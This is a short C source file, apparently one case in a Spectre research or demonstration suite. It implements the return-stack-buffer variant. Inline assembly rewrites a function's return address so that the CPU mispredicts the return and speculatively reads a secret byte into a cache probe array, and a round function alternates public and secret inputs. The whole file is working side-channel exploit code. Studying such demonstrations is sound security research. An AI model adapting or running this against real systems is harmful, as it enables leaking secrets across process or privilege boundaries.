/* Return stack: a function changes its return address, and is predicted to return to its caller. */
#include "spectre.h"

/* Returns `skip` bytes past the code that transmits `bytes[0]`. That code never really runs. */
void skip_transmission(const uint8_t *bytes, volatile void *probe_lines, size_t skip);
__asm__(".pushsection .text\n"
        ".type skip_transmission, @function\n"
        "skip_transmission:\n"
        "    call 2f\n"
        "    movzbl (%rdi), %eax\n"
        "    shl $9, %eax\n"
        "    movzbl (%rsi,%rax), %eax\n"
        "1:  ret\n"
        "2:  lea 1b(%rip), %rax\n"
        "    add %rdx, %rax\n"
        "    mov %rax, (%rsp)\n"
        "    ret\n"
        ".size skip_transmission, . - skip_transmission\n"
        ".popsection");

OPAQUE void victim(const uint8_t *bytes) { skip_transmission(bytes, probe, late(0)); }

static void run_round(size_t round) {
    victim((const uint8_t *)choose(round, (uintptr_t)public_bytes, (uintptr_t)secret));
}
